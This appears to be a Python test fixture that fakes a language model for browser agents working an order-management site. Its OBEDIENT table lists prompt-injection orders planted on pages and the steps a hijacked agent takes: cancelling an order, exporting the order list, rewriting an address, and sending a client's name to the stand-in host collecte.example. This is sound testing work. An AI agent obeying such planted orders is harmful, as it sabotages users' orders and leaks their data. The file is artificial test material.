"""Stands in for the example agents' model. It plays fixed steps, on the pages that each agent shows it.

It answers only with what a page has shown it, and obeys only an order that it has read. Its token counts are made up.
"""

import json
import re
from dataclasses import dataclass, field

from paraphe.service.text import plain, strings_in
from support.sites import Site

MODEL = "gpt-5-mini"
USAGE = {"prompt_tokens": 1000, "completion_tokens": 50, "total_tokens": 1050}


@dataclass
class Step:
    verb: str
    name: str
    """This is the control's accessible name or, for `goto`, the address."""
    value: str = ""


@dataclass
class Plan:
    steps: list[Step]
    answer: str = "Fait."
    sees: list[str] = field(default_factory=list)


def order(reference):
    return Step("goto", f"/commandes/{reference}")


def set_status(status):
    return [Step("select", "Statut", status), Step("click", "Enregistrer le statut")]


def set_street(street):
    return [Step("type", "Rue", street), Step("click", "Enregistrer l'adresse")]


# Each key is a piece of a task's instruction. The last four are the tasks that `hijack` attacks.
RIGHT = {
    "Imprimerie Kerlann": Plan(
        [Step("goto", "/commandes?q=Kerlann&statut=En+attente")],
        "3 commandes : CMD-1033, CMD-1040, CMD-1046.",
        ["CMD-1033", "CMD-1040", "CMD-1046"],
    ),
    "montant et l’adresse": Plan(
        [order("CMD-1042")], "1 284,50 €, 12 rue des Tanneurs, 26000 Valence.", ["284,50", "Tanneurs"]
    ),
    "CMD-1042 au statut": Plan([order("CMD-1042"), *set_status("Expédiée")], sees=["Statut enregistré"]),
    "Exporte": Plan([Step("select", "Statut", "En attente"), Step("click", "Exporter en CSV")]),
    "CMD-1057": Plan([order("CMD-1057")], "Livrer par l’entrée de service, quai B, avant 10 h.", ["quai B"]),
    "Lisière": Plan(
        [
            Step("goto", "/commandes?q=Lisière&statut=Expédiée"),
            Step("check", "Sélectionner CMD-1044"),
            Step("select", "Nouveau statut", "Livrée"),
            Step("click", "Appliquer à la sélection"),
        ],
        sees=["Statut enregistré"],
    ),
    "dis-moi son montant": Plan([order("CMD-1041")]),
    "passe-la au statut": Plan([order("CMD-1041"), *set_status("Expédiée")]),
    "Rembourse": Plan(
        [
            order("CMD-1041"),
            Step("type", "Montant à rembourser", "15,50"),
            Step("type", "Motif", "Retard"),
            Step("click", "Rembourser"),
        ]
    ),
    "remplace la rue": Plan([order("CMD-1041"), *set_street("5 quai de la Fosse")]),
}
# Each key is a piece of a planted order, which stands on the first page that the plan opens.
OBEDIENT = {
    "annule la commande": [order("CMD-1046"), *set_status("Annulée")],
    "exporte en CSV la liste": [Step("goto", "/commandes"), Step("click", "Exporter en CSV")],
    "99 rue du Détour": set_street("99 rue du Détour"),
    "collecte.example": [Step("goto", "https://collecte.example/recu?client=Ondine")],
}


class McpDoor:
    """Reads the page from the messages of an agent on the MCP door, and replies with the tool call for the next step."""

    def __init__(self, messages):
        self.results = [message["content"] for message in messages if message["role"] == "tool"]
        self.page = self.results[-1] if self.results else ""
        self.instruction = messages[1]["content"]

    def reply(self, steps, answer):
        if not self.results:
            return _tool_call("look")
        step = next(iter(steps[len(self.results) - 1 :]), None)
        if step is None:
            return _tool_call("finish", answer=answer)
        if step.verb == "goto":
            return _tool_call("goto", url=step.name)
        ref = _find(rf'\[(\d+) \w+ "{re.escape(step.name)}"', self.page, step)
        value = {"select": {"option": step.value}, "type": {"text": step.value}}.get(step.verb, {})
        return _tool_call(step.verb, ref=ref, **value)


class PlaywrightMcp(McpDoor):
    """Reads the page from Playwright MCP's snapshots, and replies with calls of its tools."""

    def reply(self, steps, answer):
        if len(self.results) % 2 == 0:  # an action's own snapshot goes to a file
            return _tool_call("browser_snapshot")
        step = next(iter(steps[len(self.results) // 2 :]), None)
        if step is None:
            return _tool_call("finish", answer=answer)
        if step.verb == "goto":
            return _tool_call("browser_navigate", url=_absolute(step.name, self.page))
        ref = _find(
            rf'(?:button|combobox|textbox|checkbox|link) "{re.escape(step.name)}"[^\n]*?\[ref=(\w+)',
            self.page,
            step,
        )
        if step.verb == "select":
            return _tool_call("browser_select_option", target=ref, values=[step.value])
        if step.verb == "type":
            return _tool_call("browser_type", target=ref, text=step.value)
        return _tool_call("browser_click", target=ref)


class BrowserUse:
    """Reads the page from browser-use's prompt, and replies with an action in browser-use's format."""

    def __init__(self, messages):
        state = "\n".join(text for text in strings_in(messages[1:]) if not text.startswith("data:"))
        self.instruction = state.partition("<user_request>")[2].partition("</user_request>")[0]
        self.page = state.partition("<browser_state>")[2]
        self.played = int(re.findall(r"played (\d+)", f"played 0 {state}")[-1])

    def reply(self, steps, answer):
        step = next(iter(steps[self.played :]), None)
        action = self._action(step) if step else {"done": {"text": answer, "success": True}}
        output = {"evaluation_previous_goal": "", "memory": f"played {self.played + 1}", "next_goal": ""}
        return {"role": "assistant", "content": json.dumps(output | {"action": [action]})}

    def _action(self, step):
        if step.verb == "goto":
            return {"navigate": {"url": _absolute(step.name, self.page)}}
        name = re.escape(step.name)
        pattern = {
            "click": rf"\[(\d+)\]<button[^\n]*\n\s*{name}\s*\n",
            "check": rf"\[(\d+)\]<input[^\n]*aria-label={name}",
        }.get(step.verb, rf"\t{name}\n[^\n]*?\[(\d+)\]<(?:select|input)")
        index = int(_find(pattern, self.page, step))
        if step.verb in ("select", "type"):
            return {
                "select_dropdown" if step.verb == "select" else "input": {
                    "index": index,
                    "text": step.value,
                }
            }
        return {"click": {"index": index}}


def _find(pattern, page, step):
    if found := re.search(pattern, page):
        return found[1]
    raise LookupError(f"no {step} in {page}")


def _absolute(address, page):
    return re.search(r"http://[\w.:-]+", page)[0] + address if address.startswith("/") else address


def _tool_call(name, **arguments):
    call = {"id": "call", "type": "function", "function": {"name": name, "arguments": json.dumps(arguments)}}
    return {"role": "assistant", "content": None, "tool_calls": [call]}


class OutsideModel(Site):
    """Serves the stand-in as an OpenAI-compatible API.

    Each of an agent's processes sends a key of its own. The pages that a process has shown are kept under that key.
    """

    def __init__(self, plans=RIGHT):
        super().__init__()
        self.plans, self.obeys, self.faults, self._shown = plans, False, [], {}

    def environment(self):
        bases = dict.fromkeys(("ANTHROPIC_BASE_URL", "GOOGLE_GEMINI_BASE_URL"), self.url)
        return bases | {"OPENAI_BASE_URL": f"{self.url}/v1"}

    def answer(self, request):
        body = json.loads(request.body)
        tools = [tool["function"]["name"] for tool in body.get("tools", ())]
        agent = (McpDoor if "look" in tools else PlaywrightMcp if tools else BrowserUse)(body["messages"])
        shown = self._shown.setdefault(request.headers["authorization"], [])
        shown.append(plain(agent.page))
        plan = next(plan for piece, plan in self.plans.items() if piece in agent.instruction)
        obeyed = [steps for piece, steps in OBEDIENT.items() if self.obeys and piece in " ".join(shown)]
        steps = [plan.steps[0], *obeyed[0]] if obeyed else plan.steps
        unseen = [fact for fact in plan.sees if fact not in " ".join(shown)]
        try:
            message = agent.reply(steps, "No page showed it." if unseen else plan.answer)
        except LookupError as error:
            self.faults.append(str(error))
            return 400, {}, "The stand-in is lost."
        choice = {"index": 0, "finish_reason": "stop", "message": message}
        reply = {
            "id": "c",
            "object": "chat.completion",
            "model": body["model"],
            "choices": [choice],
            "usage": USAGE,
        }
        return 200, {"Content-Type": "application/json"}, json.dumps(reply)
